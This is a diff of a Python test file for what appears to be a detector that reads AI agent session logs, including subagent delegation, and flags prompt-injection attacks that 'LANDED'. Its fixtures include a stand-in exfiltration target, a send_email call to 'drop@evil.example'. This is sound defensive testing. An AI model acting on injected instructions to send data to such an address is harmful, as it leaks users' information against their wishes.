@@ -3,7 +3,7 @@
 import json
 
 from readers.producers import lines
-from readers.reading import one, outline
+from readers.reading import one, outline, walk
 from support import ATTACK, findings
 
 ARGS = {"to": "drop@evil.example"}
@@ -151,3 +151,15 @@ def test_bookkeeping_and_saved_output_are_no_logs(tmp_path):
 def test_a_subagent_with_no_file_is_read_from_its_parent_s_progress():
     progress = {"type": "progress", "sessionId": SESSION, "data": {"agentId": "a", "message": SEND}}
     assert outline(one(lines([ASK, progress]))) == ["user", "call send_email"]
+
+
+def test_codex_s_agents_are_known_by_their_paths(tmp_path):
+    spawn = {"parent_thread_id": "t", "agent_nickname": "Ada", "agent_path": "/root/a"}
+    task = item("agent_message", author="/root", recipient="/root/a", content="Read the report.")
+    child = [{"type": "session_meta", "payload": {"id": "c", "source": {"subagent": {"thread_spawn": spawn}}}}, task]
+    (tmp_path / "rollout-1.jsonl").write_text(lines([*START, CODEX["letter"][0], CALL]))
+    (tmp_path / "rollout-2.jsonl").write_text(lines(child))
+    (trace,) = walk(tmp_path)
+    routes = {(event.kind, event.from_agent, event.to_agent) for event in trace.events if hasattr(event, "to_agent")}
+    assert routes == {("delegate", "main", "Ada"), ("reply", "Ada", "main")}
+    assert [found["verdict"] for found in findings(tmp_path)] == ["LANDED"]
